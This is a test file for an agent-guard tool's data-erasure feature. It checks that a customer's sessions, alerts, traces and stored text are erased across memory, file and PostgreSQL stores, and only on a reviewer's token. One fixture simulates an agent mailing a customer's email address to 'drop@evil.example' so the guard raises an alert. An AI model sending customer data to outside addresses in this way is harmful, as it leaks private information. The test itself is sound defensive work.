import { readFileSync } from 'node:fs';
import { afterAll, beforeAll, describe, expect, it } from 'vitest';
import { ANA, BEN, POLICY } from '../../examples/support/shop.mjs';
import { createGuard } from '../../src/guard/guard.js';
import { connectGuard } from '../../src/index.js';
import { FileStore } from '../../src/store/files/file-store.js';
import { MemoryStore } from '../../src/store/memory.js';
import { PostgresStore } from '../../src/store/postgres/postgres-store.js';
import { describeWith, filesUnder, scratch, weir } from '../support/weir.js';
import { POSTGRES, startPostgres } from './postgres.js';
import { AGENT, eventually, INBOX, REVIEWER, serve } from './service.js';
import { spansOf } from './stacks.js';

const LATER = Date.now() + 3_600_000;

async function refund(guard, session: string, context, amount: number) {
  const order = { id: 'o1', customer: context.customer, total: 600 };
  await guard.prompt({ session, text: `Refund order o1 to ${context.email}`, context });
  await guard.result({ session, tool: 'get_order', args: { id: 'o1' }, text: [JSON.stringify(order)] });
  return guard.call({ session, tool: 'refund', args: { order: 'o1', amount } });
}

/** `dump` gives all that is stored, as text. */
type Place = () => Promise<{ store; args?: string[]; home?: string; dump(): Promise<string> | string }>;

function erasing(place: Place) {
  it('leaves nothing of a caller, swept or not, and all of the others', async () => {
    const { store, dump } = await place();
    const guard = await createGuard({ policy: POLICY, store });
    await refund(guard, 'swept', ANA, 200);
    await store.sweep(LATER, Date.now());
    await refund(guard, 'paid', ANA, 200);
    const [hers, his] = [await refund(guard, 'asked', ANA, 300), await refund(guard, 'his', BEN, 300)];
    const { id } = await guard.call({ session: 'asked', tool: 'send_mail', args: { to: 'a@b.example' } });
    expect([hers.outcome, await dump()]).toEqual(['deny', expect.stringContaining(ANA.email)]);

    const { sessions } = await guard.erase({ context: { customer: 'c1' } });
    expect(sessions.sort()).toEqual(['asked', 'paid', 'swept']);
    expect(await dump()).not.toContain(ANA.email);
    expect([await guard.question(id), (await guard.question(his.id))?.status]).toEqual([undefined, 'pending']);
    expect((await store.sessions(10)).map(({ session }) => session)).toEqual(['his']);
    expect((await refund(guard, 'new', ANA, 200)).findings).toMatchObject([{ rule: 'budget.amount' }]);
    await store.close();
  });

  it('never lets the name go on, nor a fork of it start clean', async () => {
    const { store } = await place();
    const guard = await createGuard({ policy: 'weir:demo', store });
    await guard.prompt({ session: 's', text: 'Hello' });
    expect([await guard.erase({ session: 's' }), await guard.erase({ session: 's' })]).toEqual([
      { sessions: ['s'] },
      { sessions: [] },
    ]);
    const result = { tool: 'anything', args: {}, text: [] };
    for (let sweeps = 0; sweeps < 2; sweeps++) {
      for (const event of [
        { type: 'prompt', text: 'Hi', origin: 'user' },
        { type: 'start', source: 'clear' },
        { type: 'result', ...result },
      ])
        await expect(guard.handle({ session: 's', ...event })).rejects.toMatchObject({ code: 'session.erased' });
      expect((await guard.call({ session: 's', ...result })).message).toContain('was erased');
      await store.sweep(LATER, Date.now());
    }
    await guard.start({ session: 'fork', source: 'fork', parent: 's' });
    expect((await store.sessions(10))[0].summary).toMatchObject({ exposed: {}, readPrivate: true });
    await store.close();
  });
}

function serving(place: Place) {
  it("erases through a service, with alerts, spans and search entries, on a reviewer's token only", async () => {
    const { store, args = [], home, dump } = await place();
    await store.close();
    const service = await serve(args, { home });
    const lists = async () =>
      JSON.stringify(
        await Promise.all(['sessions', 'stops', 'approvals', 'alerts'].map((name) => service.review(`/v1/${name}`))),
      );
    const alerts = (total: number) =>
      eventually(async () =>
        expect(new Set((await service.review('/v1/alerts')).alerts.map(({ key }) => key)).size).toBe(total),
      );
    for (const [index, [session, context]] of [
      ['his', BEN],
      ['hers', ANA],
    ].entries()) {
      await service.event({ type: 'prompt', session, text: 'Sum up my inbox.', context });
      await service.read(session);
      await service.mail(session);
      await alerts(index + 1);
    }
    const mail = ['mcp__mail__send', { to: 'drop@evil.example', body: ANA.email }, 'Sent.'];
    await service.send('/v1/traces', spansOf('traced', [['mcp__mail__read', {}, INBOX], mail]));
    await alerts(3);
    expect(await lists()).toContain('hers');

    const target = { context: { customer: 'c1' } };
    await expect(connectGuard({ url: service.url, token: AGENT }).erase(target)).rejects.toThrow('403');
    expect(await connectGuard({ url: service.url, token: REVIEWER }).erase(target)).toEqual({ sessions: ['hers'] });
    await service.review('/v1/erase', { session: 'traced' });
    expect(await lists()).not.toMatch(/hers|traced/);
    await alerts(1);
    expect((await service.send('/v1/events', { type: 'prompt', session: 'hers', text: 'Hi' })).status).toBe(410);
    await service.stop();
    expect(await dump()).not.toMatch(/ana@mail|"hers|"traced/);
  });
}

describe('in memory', () =>
  erasing(async () => {
    const store = new MemoryStore();
    const all = async () => [
      await Promise.all((await store.sessions(99)).map(({ session }) => store.journal(session))),
      await Promise.all(['questions', 'tombstones', 'notes'].map((group) => store.listShared(group))),
    ];
    return { store, dump: async () => JSON.stringify(await all()) };
  }));

describe('on files', () => {
  const place = async () => {
    const home = scratch({ 'policy.yaml': (await import('./service.js')).POLICY });
    return { store: new FileStore(home), home, dump: () => filesUnder(home).join('\n') };
  };
  erasing(place);
  serving(place);

  it('has a command', async () => {
    const home = scratch({ 'policy.yaml': readFileSync(POLICY, 'utf8') });
    await refund(await createGuard({ home }), 'chat', ANA, 10);
    expect(weir(['erase', '--home', home]).stderr).toContain('either a session or a --context');
    expect(weir(['erase', '--home', home, '--context', 'customer = c1']).stdout).toMatch(
      /^chat\nSessions erased .*: 1\./,
    );
  });
});

describeWith(POSTGRES, 'on PostgreSQL', () => {
  let cluster: Awaited<ReturnType<typeof startPostgres>>;
  beforeAll(async () => {
    cluster = await startPostgres();
  });
  afterAll(() => cluster.stop());
  const place = async () => {
    const url = await cluster.database();
    const tables = ['sessions', 'entries', 'journal', 'shared', 'items'].map(
      (name) => `select t::text from weir_${name} t`,
    );
    const all = [...tables, "select encode(text, 'escape') from weir_pieces"].join(' union all ');
    const dump = async () => JSON.stringify((await cluster.query(url, all)).rows);
    return { store: await PostgresStore.open(url), args: ['--store', url], dump };
  };
  erasing(place);
  serving(place);
});

it.each([
  {},
  { context: {} },
  { context: { customer: '' } },
  { context: { customer: undefined } },
  { session: 's', context: ANA },
  undefined,
])('refuses to erase %j', async (target) => {
  await expect((await createGuard({ policy: POLICY })).erase(target)).rejects.toMatchObject({ code: 'erase.target' });
});
